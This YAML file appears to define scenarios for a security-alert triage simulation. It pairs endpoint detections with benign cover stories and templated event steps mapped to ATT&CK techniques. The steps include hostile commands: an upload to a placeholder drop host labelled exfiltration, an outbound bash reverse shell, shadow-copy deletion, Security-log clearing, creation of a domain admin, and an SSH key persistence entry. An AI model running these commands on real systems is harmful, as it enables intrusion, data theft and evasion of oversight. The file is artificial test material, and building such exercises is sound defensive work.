# Alerts on workstations and servers. Their pairs are in endpoint-pairs.yaml.
format: 1
storylines:
  # Windows workstations.
  encoded-powershell:
    family: endpoint
    alert: encoded-script
    reason: Repair of the mail profile with a hidden, encoded script
    pairs: [support-code, saved-script, deployed-installer, shared-script, package-source, exercise-mail, support-laptop, provider-job]
  background-download:
    family: endpoint
    alert: background-transfer
    reason: Set-up of a meeting plug-in, which fetches a library with BITSAdmin
    pairs: [deployed-installer, saved-script, package-source, lent-stick, provider-job]
  remote-page-in-mshta:
    family: endpoint
    alert: remote-html-application
    reason: Printer set-up with the maker's online wizard, which opens in Mshta
    pairs: [support-code, exercise-payload, shared-script, exercise-mail, support-laptop, exercise-relay]
  new-run-key:
    family: endpoint
    alert: start-at-logon
    reason: Set-up of the headset helper, which starts at logon from the user's profile
    pairs: [saved-script, support-code, lent-stick, exercise-mail, support-laptop]
  directory-export:
    family: endpoint
    alert: list-directory
    reason: Export of all directory users with AdFind for the licence count
    pairs: [exercise-payload, support-code, exercise-mail, shared-script, exercise-relay]
  hacking-tool-mitigated:
    family: endpoint
    alert: tool-quarantined
    reason: Recovery of a licence key with a tool that antivirus may remove
    pairs: [support-code, exercise-payload, lent-stick, exercise-mail, support-laptop, exercise-relay]
  file-indicator-match:
    family: endpoint
    alert: listed-file-written
    reason: Set-up of the document sync client and its libraries
    pairs: [deployed-installer, saved-script, package-source, lent-stick, provider-job]
  code-injection:
    family: endpoint
    alert: thread-injected
    reason: Set-up of the screen reader, which hooks running programs
    pairs: [deployed-installer, exercise-payload, package-source, exercise-mail, provider-job, exercise-relay]
  malware-quarantined:
    family: endpoint
    alert: file-quarantined
    reason: Our own diagnostic tool, which antivirus is known to mistake for malware
    pairs: [stopped-download, stopped-attachment, stopped-build]
  program-start-blocked:
    family: endpoint
    alert: start-blocked
    reason: Our own repair tool, which is too new for the endpoint agent to trust
    pairs: [stopped-download, stopped-attachment, stopped-build]
  encrypted-archive-of-share:
    family: endpoint
    alert: share-packed
    reason: Encrypted archive of papers for the outside auditors
    pairs: [export-scope, export-destination, export-approval]
  share-to-removable-drive:
    family: endpoint
    alert: share-put-on-drive
    reason: Copy of papers on a drive for the outside lawyers
    pairs: [export-scope, export-drive, export-approval]
  share-uploaded:
    family: endpoint
    alert: share-sent-out
    reason: Upload of papers to the outside auditors
    pairs: [export-scope, export-destination, export-approval]

  # Windows servers and the domain.
  lsass-dump:
    family: endpoint
    alert: dump-with-comsvcs
    reason: Memory dump of LSASS for a support case about its memory leak
    pairs: [admin-desk, test-source, refused-access, test-account, supplier-laptop, test-relay]
  task-as-system:
    family: endpoint
    alert: task-at-start
    reason: Update of the accounting product, which registers its sync task to run as SYSTEM
    pairs: [server-installer, admin-desk, scheduled-script, test-account, server-provider-job, supplier-laptop]
  antivirus-exclusion:
    family: endpoint
    alert: exclude-folder
    reason: Antivirus exclusion for the backup product's staging folder
    pairs: [server-installer, test-source, scheduled-script, refused-access, server-provider-job, test-relay]
  shadow-copies-deleted:
    family: endpoint
    alert: shadows-deleted
    reason: Removal of all shadow copies before the move to the new backup product
    pairs: [admin-desk, server-installer, scheduled-script, refused-access, supplier-laptop, server-provider-job]
  mass-encryption:
    family: endpoint
    essential: true
    alert: folder-encrypted
    reason: Encryption in place of the closed years' documents by the records product
    pairs: [server-installer, admin-desk, scheduled-script, server-provider-job, supplier-laptop]
  remote-execution:
    family: endpoint
    alert: upkeep/by-psexec
    reason: Check of the application servers, one after another, with PsExec
    pairs: [admin-desk, test-source, refused-access, test-account, supplier-laptop, test-relay]
  directory-replication:
    family: endpoint
    alert: secrets-replicated
    reason: Audit of weak passwords, which reads the directory's hashes by replication
    pairs: [admin-desk, test-source, scheduled-script, test-account, test-relay]
  new-domain-admin:
    family: endpoint
    alert: domain-admin-made
    reason: Temporary account in Domain Admins for the directory migration
    pairs: [admin-desk, test-source, refused-access, test-account, supplier-laptop, test-relay]
  security-log-cleared:
    family: endpoint
    alert: security-log-saved-and-cleared
    reason: Archiving and emptying of the full Security log
    pairs: [admin-desk, test-source, scheduled-script, refused-access, server-provider-job, supplier-laptop]

  # Linux and build servers.
  new-cron-job:
    family: endpoint
    alert: cron-entry
    reason: New nightly clean-up job in cron
    pairs: [engineer-desk, built-commit, supplier-key, package-index, ssh-certificate, pipeline-token]
  download-to-tmp:
    family: endpoint
    alert: fetch-to-tmp
    reason: Upgrade of the metrics agent, which is fetched to /tmp from its maker
    pairs: [built-commit, engineer-desk, package-index, supplier-key, pipeline-token]
  shadow-file-copied:
    family: endpoint
    alert: copy-shadow
    reason: Copy of the shadow file, to move local accounts to the new server
    pairs: [engineer-desk, linux-test-source, supplier-key, linux-test-account, ssh-certificate]
  search-for-tokens:
    family: endpoint
    alert: search-secrets
    reason: Compliance check that searches the server for secrets left in files
    pairs: [built-commit, linux-test-source, package-index, linux-test-account, pipeline-token, linux-test-relay]
  local-accounts-listed:
    family: endpoint
    alert: local-users
    reason: Review of the server's local accounts
    pairs: [engineer-desk, built-commit, package-index, linux-test-account, ssh-certificate, pipeline-token]
  reverse-shell:
    family: endpoint
    alert: shell-calls-out
    reason: Test of whether a shell can call out from the servers
    pairs: [linux-test-source, linux-test-account, linux-test-relay]
  audit-rule-removed:
    family: endpoint
    alert: audit-watch-removed
    reason: Removal of an audit rule that floods the log
    pairs: [engineer-desk, linux-test-source, supplier-key, ssh-certificate, linux-test-relay]
  new-authorised-key:
    family: endpoint
    alert: key-authorised
    reason: New SSH key for the release job
    pairs: [built-commit, engineer-desk, supplier-key, linux-test-account, pipeline-token, ssh-certificate]

steps:
  tool-quarantined:
    technique: T1105
    alert: {rule: hacking-tool-quarantined}
    cast: {mirror: outside}
    let: {fetched: 'C:\Users\Public\<name>.exe', page: 'https://<mirror>/tools/<hex>'}
    events:
      - run: curl.exe -s -o <fetched> <page>
      - {http: <page>, purpose: download, received: 300000}
      - create: <fetched>
      - {detect: A hacking tool was prevented, severity: low, category: CredentialAccess, file: <fetched>, threat: 'HackTool:Win64/KeyFinder',
         action: quarantined}
  listed-file-written:
    technique: T1218.011
    alert: {rule: file-name-indicator}
    let: {library: 'C:\ProgramData\<Name>\<netsyncsvc|wlanhelp64|updcore32>.dll'}
    events: [create: <library>, run: 'rundll32.exe <library>,Register', load: <library>]
  thread-injected:
    technique: T1055
    also: [T1055.001, T1055.002]
    alert: {rule: thread-in-other-process}
    let: {program: 'C:\ProgramData\<Name>\hook64.exe'}
    events:
      - create: <program>
      - run: <program>
      - {access: RuntimeBroker.exe, rights: '0x1f3fff'}
      - inject: RuntimeBroker.exe
  file-quarantined:
    technique: T1204.002
    alert: {rule: malware-quarantined}
    holds: []
    events:
      - {read: <flagged>, by: explorer.exe}
      - {detect: Malware was prevented, by: explorer.exe, severity: low, category: Malware, file: <flagged>, threat: 'Trojan:Win32/Generic!ml',
         action: quarantined}
  start-blocked:
    technique: T1204.002
    alert: {rule: program-blocked}
    holds: []
    events:
      - {run: <flagged>, by: explorer.exe}
      - {detect: A suspicious program was stopped as it started, category: Execution, action: blocked}
  share-packed:
    technique: T1560.001
    also: [T1039]
    alert: {rule: share-packed-with-password}
    let: {parcel: '<home>\Documents\<name>.7z'}
    events:
      - {run: 7z.exe a -p -mhe=on <parcel> <share>, decides: what-left}
      - {connect: <files>, port: 445, received: 600000000}
      - {read: '<share>\<paper>.xlsx', times: 2}
      - create: <parcel>
  share-put-on-drive:
    technique: T1052.001
    also: [T1039]
    alert: {rule: share-copied-to-drive}
    let: {copy: 'E:\<name>'}
    events:
      - {security: 6416, DeviceDescription: Portable SSD, DeviceId: 'USBSTOR\Disk&Ven_Generic\<serial>', decides: what-left}
      - {run: robocopy.exe <share> <copy> /E, wait: 30, decides: what-left}
      - {connect: <files>, port: 445, received: 600000000}
      - {create: '<copy>\<paper>.xlsx', times: 3}
    damage: true
  share-sent-out:
    technique: T1567.002
    also: [T1567, T1048.002, T1039]
    alert: {rule: large-upload}
    let: {parcel: '<home>\Documents\<name>.zip', document: '<share>\<paper>.zip'}
    events:
      - {run: 'curl.exe -T <document> https://<drop>/upload/', decides: what-left}
      - read: <document>
      - {http: 'https://<drop>/upload/<document.file>', method: PUT, purpose: exfiltration, sent: 400000000, received: 300, decides: what-left}
      - run: tar.exe -a -cf <parcel> <share>
      - create: <parcel>
    damage: true

  shadows-deleted:
    technique: T1490
    alert: {rule: shadow-copies-changed}
    events: [run: vssadmin.exe list shadows, run: vssadmin.exe delete shadows /all /quiet]
    damage: true
  folder-encrypted:
    technique: T1486
    alert: {rule: files-encrypted-in-bulk}
    let: {program: 'C:\ProgramData\<Name>\seal.exe', folder: 'D:\Data\Closed', ending: <word>}
    events:
      - create: <program>
      - run: <program> --encrypt --path <folder>
      - {create: '<folder>\<paper>.xlsx.<ending>', times: 8}
      - {detect: Ransomware behaviour was seen in the file system, severity: high, category: Ransomware}
    damage: true
  secrets-replicated:
    technique: T1003.006
    alert: {rule: directory-secrets-replicated}
    events:
      - run: 'powershell.exe -Command "Get-ADReplAccount -All -Server <dc> | Test-PasswordQuality"'
      - {connect: <dc>, port: 135, received: 2000000}
      - {security: 4662, by: <dc>, Properties: '{1131f6ad-9c07-11d1-f79f-00c04fc2dcd2}'}
  domain-admin-made:
    technique: T1098.007
    also: [T1136.002]
    alert: {rule: domain-admin-added}
    let: {login: <name>}
    events:
      - run: net.exe user <login> * /add /domain
      - {security: 4720, by: <dc>, TargetUserName: <login>}
      - run: net.exe group "Domain Admins" <login> /add /domain
      - {security: 4728, by: <dc>, TargetUserName: Domain Admins, MemberName: <login>}
    escalation: {role-or-group-change: domain-admin}
    persistence: <login>
  security-log-saved-and-cleared:
    technique: T1685.005
    alert: {rule: security-log-emptied}
    let: {copy: 'C:\Windows\Temp\<name>.evtx'}
    events: [run: 'wevtutil.exe cl Security /bu:<copy>', create: <copy>, security: 1102]

  shell-calls-out:
    technique: T1059.004
    also: [T1095, T1571]
    alert: {rule: shell-connected-out}
    cast: {server: outside}
    events: [start: bash -i, {connect: <server.address>, port: 4444, purpose: command-and-control}]
  audit-watch-removed:
    technique: T1685.004
    alert: {rule: audit-rule-removed}
    events: [run: sudo auditctl -l, run: sudo auditctl -W /var/tmp -p wa]
  key-authorised:
    technique: T1098.004
    alert: {rule: ssh-key-authorised}
    events: [run: tee -a <home>/.ssh/authorized_keys, modify: <home>/.ssh/authorized_keys]
    persistence: <home>/.ssh/authorized_keys
